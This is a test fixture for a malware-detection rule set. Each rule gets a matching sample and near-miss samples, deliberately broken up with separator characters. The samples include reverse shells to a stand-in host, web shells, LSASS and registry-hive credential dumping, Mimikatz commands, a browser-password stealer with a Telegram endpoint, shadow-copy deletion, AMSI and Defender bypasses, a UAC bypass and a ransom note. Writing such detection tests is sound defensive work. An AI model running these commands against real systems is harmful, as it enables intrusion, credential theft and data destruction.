import { eicar } from "../support/eicar.ts";

/** Inert text that is never run. Each ¦ is dropped, so that this file itself matches no scanner's rule. */
const text = (strings, ...values) => String.raw(strings, ...values).replaceAll("¦", "");

/** By rule: a sample that it must match, then near misses that no rule may match. */
export const samples = {
  EICAR_Test_File: [`${eicar()} \r\n`, `${eicar()}x`, ` ${eicar()}`, `${eicar()}${" ".repeat(61)}`],
  WebShell_PHP_Runs_Request: [
    text`<?php if (false) { sys¦tem($_G¦ET["c"]); }`,
    text`<?php sys¦tem(escapeshellarg($_G¦ET["c"])); $db->ex¦ec($_G¦ET["q"]);`,
    text`Never write <?php sys¦tem($_G¦ET["c"]); in a page.`,
  ],
  WebShell_PHP_Packed: [
    text`<?php ev¦al(gzinflate(base64_¦decode("${"QUJD".repeat(20)}")));`,
    text`<?php echo gzinflate(base64_¦decode("${"QUJD".repeat(20)}"));`,
  ],
  WebShell_ASP_Runs_Request: [text`<% If False Then ev¦al req¦uest("c") %>`, text`<% Response.Write request("c") %>`],
  WebShell_JSP_Runs_Request: [
    text`<% if (false) Runtime.getRun¦time().exec(request.getPara¦meter("c")); %>`,
    text`<% Runtime.getRuntime().exec("uptime"); out.print(request.getParameter("c")); %>`,
  ],
  ReverseShell_Unix: [text`bash -¦i >& /dev/t¦cp/host.example.test/4444 0>&1`, "echo > /dev/tcp/db.example.test/5432"],
  ReverseShell_Python: [
    text`s.conn¦ect(("host.example.test", 1)); os.du¦p2(s.fileno(), 0); pty.spa¦wn("/bin/sh")`,
    text`s.connect(("host.example.test", 1)); os.du¦p2(log.fileno(), 1)`,
  ],
  ReverseShell_PowerShell: [
    text`$c = New-Object Net.Sockets.TCP¦Client("host.example.test", 1); $s = $c.GetStr¦eam(); ie¦x $line`,
    text`$c = New-Object Net.Sockets.TCP¦Client("host.example.test", 25); $s = $c.GetStr¦eam(); echo $line`,
  ],
  Credentials_LSASS_Dump: [text`rundll32 coms¦vcs.dll, Mini¦Dump 0 out.dmp full`, "procdump -ma notepad.exe"],
  Credentials_Registry_Hives: [
    text`reg sa¦ve hklm\sam a & reg sa¦ve hklm\system b`,
    text`reg sa¦ve hklm\sam a & reg sa¦ve hklm\system b & reg sa¦ve hklm\software c`,
  ],
  Credentials_Mimikatz_Commands: [
    text`tool "privi¦lege::debug" "seku¦rlsa::logonpasswords"`,
    text`Watch for privi¦lege::debug and for seku¦rlsa::logonpasswords in logs.`,
  ],
  Credentials_Browser_Stealer: [
    text`SELECT password_va¦lue FROM logins; api.tele¦gram.org/bot0`,
    text`SELECT password_va¦lue FROM logins; import into the vault`,
  ],
  Recovery_Destroyed: [
    text`wmic shadow¦copy delete & bcdedit /set {default} recovery¦enabled no`,
    text`vssadmin list shadows & bcdedit /set {default} recovery¦enabled no`,
  ],
  Shadow_Copies_Deleted: [text`vss¦admin delete shadows /all /quiet`, text`vss¦admin delete shadows /for=D: /oldest`],
  Ransom_Note: [
    text`All your fi¦les have been encr¦ypted. Buy the decr¦yptor with bit¦coin.`,
    text`All your fi¦les are encr¦ypted at rest, and only you hold the decr¦yption key.`,
  ],
  Miner_With_Wallet: [
    text`miner -o stra¦tum+tcp://pool.example.test:3333 -u 4${"A".repeat(94)}`,
    text`miner -o stra¦tum+tcp://pool.example.test:3333 -u YOUR_WALLET`,
  ],
  AMSI_Switched_Off: [
    text`$none.GetFi¦eld('amsiInit¦Failed', 'Static').SetVa¦lue($null, $true)`,
    text`if ($log -match 'amsiInit¦Failed') { $report.SetVa¦lue(1) }`,
  ],
  AMSI_Patched_From_Script: [
    text`[W]::GetProc¦Address($m, "AmsiScan¦Buffer"); [W]::Virtual¦Protect(); [Marshal]::Co¦py()`,
    text`[W]::GetProc¦Address($m, "AmsiScan¦Buffer"); [Marshal]::Co¦py()`,
  ],
  Defender_Blinded: [text`Add-MpPre¦ference -Exclusion¦Path "C:\"`, text`Add-MpPre¦ference -Exclusion¦Path "C:\build"`],
  UAC_Bypass_Through_Registry: [
    text`reg add HKCU\Software\Classes\ms-set¦tings\shell\open\command & fodhel¦per`,
    text`reg query HKCU\Software\Classes\ms-set¦tings\shell\open\command & echo fodhel¦per`,
  ],
  Shellcode_Run_From_PowerShell: [
    text`[By¦te[]] $b = 0; $w::Virtual¦Alloc(0, 1, 0x3000, 0x40); $w::Create¦Thread()`,
    text`[By¦te[]] $b = 0; $w::Virtual¦Alloc(0, 1, 0x3000, 0x04); $w::Create¦Thread()`,
  ],
  Diagnostic_Tool_Injection: [
    text`ms-ms¦dt:/id PCWDiagnostic /param "IT_Browse¦ForFile=$(nothing)"`,
    text`ms-ms¦dt:/id PCWDiagnostic /param "IT_Browse¦ForFile=C:\app.exe"`,
  ],
};
